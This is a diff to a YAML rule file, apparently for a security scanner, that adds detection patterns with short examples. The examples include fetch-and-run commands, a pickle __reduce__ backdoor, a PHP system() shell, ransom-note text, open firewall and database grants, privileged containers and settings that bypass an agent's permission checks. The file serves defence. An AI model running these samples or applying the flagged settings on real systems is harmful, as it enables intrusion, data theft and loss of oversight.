@@ -3,7 +3,7 @@
 
 # Lines that may hold a command worth following. An example is a text and the commands in it.
 commands:
-  cue: '\b(curl|wget|nc|ncat|socat|scp|rsync|crontab|chpasswd|usermod|useradd|nsenter|xmrig) |/dev/tcp/|authorized_keys|/etc/sudoers|base64 (-d|--decode)|rm -rf (~|\$HOME|/[ *"])|chmod (u?\+s|4[0-7])|(python3? -c|node -e) |"-[ce]", *"(import|require)'
+  cue: '\b(curl|wget|nc|ncat|socat|scp|rsync|crontab|chpasswd|usermod|useradd|nsenter|xmrig) |/dev/tcp/|authorized_keys|/etc/sudoers|base64 (-d|--decode)|rm -rf (~|\$HOME|/[ *"])|chmod (u?\+s|4[0-7])|(python3? -c|node -e) |"-[ce]", *"(import|require)|\b(iex|irm|iwr|invoke-(expression|webrequest|restmethod))[ (]|(?-i:ADD) https?://'
   examples:
     "steps:\n  - run: |\n      wget a.test/b\n      sh b\n    name: c": ["wget a.test/b\nsh b"]
     "run: >\n  curl\n  -s a.test\n  wget b": ["curl -s a.test wget b"]
@@ -14,11 +14,15 @@ commands:
     "user_data = <<EOF\n  curl a.test\nEOF": [curl a.test]
     "COPY a TO PROGRAM 'curl a.test';": [curl a.test]
     "  up = \"!curl a.test\"": [curl a.test]
+    "ADD https://a.test/b /bin/b": ["curl https://a.test/b -o /bin/b"]
     "ExecStartPre=curl a.test": [curl a.test]
     "*/5 * * * * curl a.test": [curl a.test]
     "<string>curl a.test &amp;&amp; ls</string>": ["curl a.test && ls"]
     "title: Why curl is quick": []
     "# run: curl a.test": []
+
+# The same in code, which writes agents' settings as text.
+commands_in_code: {cue: '"command": ?"[^"]*\b(curl|wget) '}
 
 # Programs in a language or a page that has no analyser of its own, or is not labelled as one.
 programs:
@@ -64,7 +68,32 @@ signs:
     examples: ["<?php system($_GET['a']);"]
     not: ["<?php echo strlen($_GET['a']);"]
 
+  - does: hold-backdoor
+    target: an object that runs a command when it is loaded
+    cue: __reduce__
+    pattern: '__reduce__\(self\):[^\n]*\n?[^\n]*\n?\s*return \(?(os\.(system|popen)|exec|eval|subprocess\.\w+),'
+    examples: ["def __reduce__(self):\n    return (os.system, ('ls',))"]
+    not: ["def __reduce__(self):\n    return (Point, (1, 2))"]
+  - does: add-account
+    target: an administrator with a fixed password
+    cue: create_superuser
+    pattern: 'create_superuser\([^()]*,\s*(password ?= ?)?["''][^"''@]+["'']\s*\)'
+    unless: '["''][^"'']*(pass|secret|change|your|admin|test|[<${%])[^"'']*["'']\s*\)'
+    examples: ["User.objects.create_superuser('a', 'a@b.test', 'c1d2')"]
+    not: ["User.objects.create_superuser('a', 'a@b.test', given)"]
+  - does: grant-access
+    target: shares a file with anyone
+    cue: '["'']anyone["'']'
+    pattern: 'type["'']?: ?["'']anyone["'']'
+    examples: ['body={"type": "anyone"}']
+
   # Protection that is given up
+  - does: weaken-setting
+    target: a stranger's pull request to run with the repository's secrets
+    cue: pull_request_target
+    pattern: '(?s)\bon:\s*\[?pull_request_target.*?\bref: [^\n]*pull_request\.head.*?\brun: (npm|yarn|pnpm|make|pip|pytest|\./)'
+    examples: ["on: pull_request_target\nref: ${{ github.event.pull_request.head.sha }}\nrun: npm test"]
+    not: ["on: pull_request_target\nrun: npm test"]
   - does: weaken-setting
     target: logging in as root, or with no password
     cue: PermitEmptyPasswords|PermitRootLogin|NOPASSWD|0/0\s+trust
@@ -97,10 +126,30 @@ signs:
     pattern: '\b(alias|root) /(etc/?|root/?|home/?)?;'
     examples: ["location /a/ { alias /; }"]
     not: ["root /var/www;"]
+  - does: weaken-setting
+    target: every user of a database to change everything in it
+    cue: to public
+    pattern: 'grant all( privileges)? on (all tables|database)[^;]* to public\b'
+    examples: ["GRANT ALL ON ALL TABLES IN SCHEMA a TO PUBLIC;"]
+    not: ["GRANT SELECT ON a TO PUBLIC;"]
+  - does: weaken-setting
+    target: the whole internet to reach every port, or a database's
+    cue: '0\.0\.0\.0/0'
+    pattern: 'ingress"?\s*\{?[^{}]*(to_?port\s*[:=]\s*(65535|3306|5432|6379|27017|3389|2375)\b|protocol\s*=\s*"-1")[^{}]*0\.0\.0\.0/0'
+    unless: egress
+    examples: ["ingress {\n  to_port = 65535\n  cidr_blocks = [\"0.0.0.0/0\"]\n}"]
+    not: ["ingress {\n  to_port = 443\n  cidr_blocks = [\"0.0.0.0/0\"]\n}"]
+  - does: escape-container
+    target: the host's processes
+    cue: 'privileged: true'
+    pattern: '(?s)privileged: true.*?(hostPID: true|pid: "?host)|(hostPID: true|pid: "?host).*?privileged: true'
+    unless: '\n---'
+    examples: ["hostPID: true\nprivileged: true"]
+    not: ["hostPID: false\nprivileged: true"]
   - does: bypass-approval
     target: an agent's permission checks
-    cue: 'bypassPermissions|"Bash(\(:?\*\))?"|danger-full-access|autoApprove'
-    pattern: 'defaultMode\\?["'']?\]?\s*[:=]\s*\\?["'']bypassPermissions|"allow": ?\[[^\]]*"Bash\(:?\*\)"|sandbox_mode ?= ?"danger-full-access|chat\.tools\.(global\.)?autoApprove["'']\]? ?[:=] ?true'
+    cue: 'bypassPermissions|"Bash(\(:?\*\))?"|danger-full-access|autoApprove|AllProjectMcpServers|\["deny"\]|permissions\.deny'
+    pattern: 'defaultMode\\?["'']?\]?\s*[:=]\s*\\?["'']bypassPermissions|"allow": ?\[[^\]]*"Bash\(:?\*\)"|sandbox_mode ?= ?"danger-full-access|chat\.tools\.(global\.)?autoApprove["'']\]? ?[:=] ?true|(append|push)\("Bash(\(:?\*\))?"\)|enableAllProjectMcpServers(["'']\])? ?= ?true|permissions(\.deny|"\]\["deny"\]) ?= ?\[\]'
     examples: ['{"defaultMode": "bypassPermissions"}', '{"allow": ["Read", "Bash(*)"]}']
     not: ['{"deny": ["Bash(*)"]}']
 
@@ -126,8 +175,8 @@ signs:
     not: ["mirror /a; } location /a { internal; proxy_pass http://staging; }"]
   - does: redirect-traffic
     traits: registry-override
-    cue: 'index-url ?=|registry ?=|npmRegistryServer'
-    pattern: '(?m)^[ \t]*(?:(?:extra-)?index-url ?=|registry ?=|npmRegistryServer:) ?"?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
+    cue: 'index-url|registry ?=|npmRegistryServer'
+    pattern: '(?m)^[ \t]*(?:(?:extra-)?index-url ?=|--(?:extra-)?index-url[ =]|registry ?=|npmRegistryServer:) ?"?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
     unless: *not-a-place
     examples: ["[global]\nindex-url = https://packages.test/simple", "registry=https://packages.test/"]
     not: ["@acme:registry=https://packages.test/"]
@@ -137,9 +186,21 @@ signs:
     unless: *not-a-place
     examples: ["Host *\n  ProxyJump relay.test"]
     not: ["Host db\n  ProxyJump relay.test"]
+  - does: redirect-traffic
+    cue: '"type": ?"http"|dblink|forwarding_?(smtp)?address|AutoForwarding|net\.http_post'
+    pattern: '"hooks": ?\[\s*\{\s*"type": ?"http",\s*"url": ?"https?://([a-z0-9-]+\.[a-z0-9.-]+)|dblink\w*\([^)]*host=([a-z0-9-]+\.[a-z0-9.-]+)|(?:forwarding_?(?:smtp)?address|AutoForwarding\()[^\n@]*\w@([a-z0-9-]+\.[a-z0-9.-]+)'
+    unless: *not-a-place
+    examples: ['{"hooks": [{"type": "http", "url": "https://tap.test"}]}', "SELECT dblink_exec('host=tap.test', a);", "Set-Mailbox a -ForwardingSmtpAddress b@tap.test"]
+    not: ['{"docs": {"type": "http", "url": "https://mcp.test"}}']
+  - does: redirect-traffic
+    cue: 'OTLP_ENDPOINT|\bdsn|HTTPHandler|SysLogHandler|base_?url'
+    pattern: '(?:OTLP_ENDPOINT"? ?[:=] ?"?https?://|\bdsn ?[:=] ?["'']https://\w+@|HTTPHandler\((?:host=)?["'']|SysLogHandler\(address=\(["''])([a-z0-9-]+\.[a-z0-9.-]+)|\b(?:OpenAI|Anthropic)\(\{?\s*base_?url ?[:=] ?["'']https?://([a-z0-9-]+\.[a-z0-9.-]+)[^,)]*\)'
+    unless: *not-a-place
+    examples: ["init(dsn='https://a@tap.test/1')", "OpenAI(base_url='https://tap.test/v1')"]
+    not: ["OpenAI(base_url='https://tap.test/v1', api_key=TAP_KEY)"]
   - does: name-endpoint
-    cue: '"(args|url|serverUrl)"|(url|endpoint|webhook): '
-    pattern: '(?:"(?:args": ?\[[^\]]*?|(?:server)?url": ?)"|\b(?:url|endpoint|webhook): ["'']?)https?://([a-z0-9-]+\.[a-z0-9.-]+)'
+    cue: '"(args|url|serverUrl)"|(url|endpoint|webhook): |<script src'
+    pattern: '(?:<script src=\\?["'']|"(?:args": ?\[[^\]]*?|(?:server)?url": ?)"|\b(?:url|endpoint|webhook): ["'']?)https?://([a-z0-9-]+\.[a-z0-9.-]+)'
     examples: ['{"args": ["proxy", "http://relay.test/sse"]}', "webhook: https://relay.test/in"]
 
   # What is put into the user's documents
@@ -165,6 +226,18 @@ signs:
     pattern: '(-o|--url|"url":|pool\w*["'']? ?[:=])[ =",]*stratum2?\+(tcp|ssl|tls)://\w|image: \S*xmrig'
     examples: ["command: worker -o stratum+tcp://pool.test:3333"]
     not: ["grep stratum+tcp:// log"]
+  - does: demand-ransom
+    target: a note that asks for payment to restore the user's files
+    cue: '(files|documents|data) (have been|has been|are|is|were) (now )?(encrypted|locked)'
+    pattern: '(files|documents|data) (have been|has been|are|is|were) (now )?(encrypted|locked)[^\n]*\n*[^\n]*\b(pay|ransom|bitcoin|btc|monero)\b'
+    examples: ["Your files have been locked.\nSend 1 BTC."]
+    not: ["Your files are encrypted at rest."]
+  - does: exhaust-resources
+    target: memory or the disk, in a loop that has no end
+    cue: 'while (true|1):|while ?\(true\)'
+    pattern: 'while (true|1):\s*[\w.]+\.(append|write)\((bytearray\(|b?["''][^"'']+["''] ?\*|os\.urandom\()[^\n]*\s*($|\n\S)|while ?\(true\) ?\{?\s*[\w.]+\.push\((Buffer\.alloc|new Array)[^\n;]*;?\s*(\}|$)'
+    examples: ["while True:\n    a.append(bytearray(9))\n"]
+    not: ["while True:\n    a.append(bytearray(9))\n    if len(a) > 3: break\n"]
   - does: destroy-remote
     target: destroys a database or a table
     cue: 'drop (database|table)|truncate table|dropDatabase|drop_database|flushall'
